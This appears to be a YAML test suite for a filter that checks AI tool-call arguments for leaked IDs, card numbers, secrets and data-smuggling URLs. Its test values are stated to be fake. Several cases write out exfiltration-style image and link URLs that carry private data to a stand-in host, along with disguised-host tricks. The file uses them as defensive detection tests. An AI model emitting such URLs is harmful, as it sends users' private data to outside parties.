# The numbers are made up or are issuers' test numbers. Keys are built from repeats, so no scanner takes them for real.
policy: main
cases:
  - {name: a Taiwan ID, call: [post, {body: id A123456789}], expect: deny tw_id body}
  - {name: a Taiwan ID after a single letter, call: [post, {body: form B A123456789}], expect: deny tw_id body}
  - {name: a Taiwan ID between Han characters, call: [post, {body: 客戶證號A123456789已核對}], expect: deny tw_id body}
  - {name: a full-width Taiwan ID, call: [post, {body: 客戶證號Ａ１２３４５６７８９已核對}], expect: deny tw_id body}
  - {name: a Taiwan ID with a zero-width space, call: [post, {body: "id A1234\u200B56789"}], expect: deny tw_id body}
  - {name: a Taiwan ID spelt with escapes, call: [post, '{"body": "id \u0041123456789"}'], expect: deny tw_id body}
  - {name: a new resident number, call: [post, {body: 居留證A800000014}], expect: deny tw_id body}
  - {name: an old resident number, call: [post, {body: 居留證FA12345689}], expect: deny tw_id body}
  - {name: a Taiwan ID with a wrong checksum, call: [post, {body: 訂單A123456788已出貨}], expect: allow}
  - {name: a card, call: [post, {body: card 4111 1111 1111 1111 12/29}], expect: deny card body}
  - {name: a full-width card, call: [post, {body: 卡號５５５５－５５５５－５５５５－４４４４到期}], expect: deny card body}
  - {name: a card of fifteen digits, call: [post, {body: 卡號378282246310005。}], expect: deny card body}
  - {name: a card with a wrong checksum, call: [post, {body: parcel 4111 1111 1111 1112}], expect: allow}
  - {name: an SSN, call: [post, {body: 社安號219-09-9999已登記}], expect: deny us_ssn body}
  - {name: an SSN that is never issued, call: [post, {body: part 000-12-3456}], expect: allow}
  - {name: an AWS key, call: [post, {body: "金鑰AKIA$(4*Q7ZX)請保管"}], expect: deny secret body}
  - {name: a GitHub token, call: [post, {body: "ghp_$(9*aB3d)"}], expect: deny secret body}
  - {name: an API key, call: [post, {body: "use sk-proj-$(10*aB3d)"}], expect: deny secret body}
  - {name: a private key, call: [post, {body: "$(5*-)BEGIN RSA PRIVATE KEY$(5*-)\n$(16*aB3d)\n"}], expect: deny secret body}
  - {name: a database password, call: [post, {body: "postgres://app:$(3*aB3d)@db.example/shop"}], expect: deny secret body}
  - {name: a password in a record, call: [post, {body: {password: "$(4*aB3d)"}}], expect: deny secret body.password}
  - {name: a password in YAML, call: [post, {body: "password: $(4*aB3d)"}], expect: deny secret body.password}
  - {name: a key in JSON in a string, call: [post, {body: '{"api_key": "$(4*aB3d)"}'}], expect: deny secret body.api_key}
  - {name: a key among settings, call: [post, {body: "API_KEY=$(4*aB3d)\nDEBUG=1"}], expect: deny secret body.API_KEY}
  - {name: a padded key among settings, call: [post, {body: "API_KEY=$(4*aB3d)==\nDEBUG=1"}], expect: deny secret body}
  - {name: a database password in a setting, call: [post, {body: "url=postgres://app:$(3*aB3d)@db:5432/app"}], expect: deny secret body}
  - {name: a password in Chinese, call: [post, {body: "後台密碼：$(4*aB3d)，請保管"}], expect: deny secret body}
  - {name: an SSN in a record, call: [post, {body: {ssn: "219099999", order: "219099999"}}], expect: deny us_ssn body.ssn}
  - {name: a record about a password, call: [post, {body: {password: changed last week}}], expect: allow}
  - {name: talk of keys, call: [post, {body: "Set api_key = YOUR_API_KEY_HERE. Commit 3f2a9c1d has the task-list."}], expect: allow}
  - {name: a leak deep in the argument, call: [post, {body: {lines: [fine, A123456789]}}], expect: "deny tw_id body.lines[1]"}
  - {name: other arguments are not scanned, call: [post, {body: fine, customer: A123456789}], expect: allow}
  - {name: other kinds are off by default, call: [post, {body: "mei@company.com.tw, 0912-345-678, GB82 WEST 1234 5698 7654 32, 04595257"}], expect: allow}

  - {name: a mobile number, policy: strict, call: [post, {body: 手機0912-345-678已停用}], expect: deny phone body}
  - {name: an international number, policy: strict, call: [post, {body: "Tel. +1 202 555 0143"}], expect: deny phone body}
  - {name: an e-mail address, policy: strict, call: [post, {body: 信箱ｍｅｉ＠ｃｏｍｐａｎｙ．ｃｏｍ．ｔｗ已停用}], expect: deny email body}
  - {name: an IBAN, policy: strict, call: [post, {body: 帳號GB82 WEST 1234 5698 7654 32已結清}], expect: deny iban body}
  - {name: an IBAN with a wrong checksum, policy: strict, call: [post, {body: ref GB83WEST12345698765432}], expect: allow}
  - {name: a business number, policy: strict, call: [post, {body: 統編04595257已登記}], expect: deny tw_business_id body}
  - {name: a business number with a wrong checksum, policy: strict, call: [post, {body: 單號04595258已登記}], expect: allow}
  - {name: a list of kinds replaces the default, policy: strict, call: [post, {body: id A123456789}], expect: allow}

  - {name: an ordinary link, call: [post, {body: "See https://news.example/2025/tea?page=2 and ![logo](https://cdn.example/logo.png?w=200)."}], expect: allow}
  - {name: an image that carries data, call: [post, {body: "![](https://other.example/p.png?d=balance+is+5200)"}], expect: deny url_smuggling body}
  - {name: an HTML image that carries data, call: [post, {body: '<img src="https://other.example/p?q=merger-plan">'}], expect: deny url_smuggling body}
  - {name: a link with base64 text, call: [post, {body: "https://other.example/?d=dGhlIGJhbGFuY2UgaXMgNTIwMCBkb2xsYXJz"}], expect: deny url_smuggling body}
  - {name: a link with a user name, call: [post, {body: "https://good.example@other.example/login"}], expect: deny url_disguised body}
  - {name: a look-alike host, call: [post, {body: "https://g\u043E\u043Ed.example/login"}], expect: deny url_disguised body}
  - {name: listed hosts, policy: strict, call: [post, {body: "詳見https://good.example/a，以及 https://api.docs.example。"}], expect: allow}
  - {name: a host that is not listed, policy: strict, call: [post, {body: "The page is https://other.example/a."}], expect: deny url_allowlist body}
  - {name: a Markdown link alone, policy: strict, call: [post, {body: "[1](https://other.example/?id=42)"}], expect: deny url_allowlist body}
  - {name: a link in a setting, policy: strict, call: [post, {body: "url=https://other.example/?id=42"}], expect: deny url_allowlist body}
  - {name: a second link after a Chinese comma, policy: strict, call: [post, {body: "請看https://good.example，以及https://other.example/x"}], expect: deny url_allowlist body}
  - {name: a second link after a Chinese word, policy: strict, call: [post, {body: "請看https://good.example/a或https://other.example/x"}], expect: deny url_allowlist body}
  - {name: a second link in a table, policy: strict, call: [post, {body: "|https://good.example/a|www.other.example/x|"}], expect: deny url_allowlist body}
  - {name: listed links in a row, policy: strict, call: [post, {body: "|https://good.example|https://good.example/a?to=https://good.example&x=1|"}], expect: allow}
  - {name: a host that goes on after a Chinese stop, policy: strict, call: [post, {body: "![a](https://good.example。other.example)"}], expect: deny url_allowlist body}
  - {name: the same in prose, policy: strict, call: [post, {body: "見https://good.example。other.example/x"}], expect: deny url_disguised body}
  - {name: a quote before a user name, call: [post, {body: "<img src=\"https://good.example'@other.example/x\">"}], expect: deny url_disguised body}
  - {name: an image with no slashes, call: [post, {body: "![a](https:other.example/x?d=merger)"}], expect: deny url_smuggling body}
  - {name: an image with no scheme, call: [post, {body: "![a](<//other.example/x?d=merger>)"}], expect: deny url_smuggling body}
  - {name: an image by reference, call: [post, {body: "![a][1]\n\n[1]: //other.example/x?d=merger"}], expect: deny url_smuggling body}
  - {name: a link and then an address in Chinese, call: [post, {body: "官網是https://good.example，信箱是bob@good.example。見https://good.example或寫信給bob@good.example"}], expect: allow}
  - {name: comments in code, policy: strict, call: [post, {body: "let a = b[0]; //first\nif a < 2 { f(a) } // the https: scheme"}], expect: allow}

  - name: a private key goes whole, with its headers
    policy: gentle
    call: [post, {body: "Key «$(5*-)BEGIN RSA PRIVATE KEY$(5*-)\nProc-Type: 4,ENCRYPTED\nDEK-Info: AES-128-CBC,0A\n\n$(16*aB3d)\n$(5*-)END RSA PRIVATE KEY$(5*-)→[removed by Toolrail: secret]» ends."}]
    expect: redact secret body
  - name: only a record's value is redacted
    policy: gentle
    call: [post, {body: {password: "«$(4*aB3d)→[removed by Toolrail: secret]»", user: mei}}]
    expect: redact secret body.password
  - name: only the leaks are redacted
    policy: gentle
    text: Posting it.
    call: [post, {title: A123456789, body: "證號«Ａ１２３４５６７８９→[removed by Toolrail: tw_id]»，卡號 «4111-1111-1111-1111→[removed by Toolrail: card]». \"Thanks\""}]
    expect: [redact tw_id body, redact card body]
  - name: one call of a batch is redacted
    policy: gentle
    calls: [[lookup, {q: tea}], [post, {body: "«A123456789→[removed by Toolrail: tw_id]»"}]]
    expect: redact tw_id body
  - name: two keys that would be redacted alike
    policy: gentle
    call: [save_memory, {"4111111111111111": mine, "5555555555554444": hers}]
    expect: [redact card *, deny card *]
    refusal: message
  - {name: an encoded redirect to an unlisted host, policy: strict, call: [post, {body: "https://good.example/go?to=https%3A%2F%2Fother.example%2Fa"}], expect: deny url_allowlist body}
  - {name: an encoded redirect to a listed host, policy: strict, call: [post, {body: "https://good.example/go?to=https%3A%2F%2Fgood.example%2Fa"}], expect: allow}
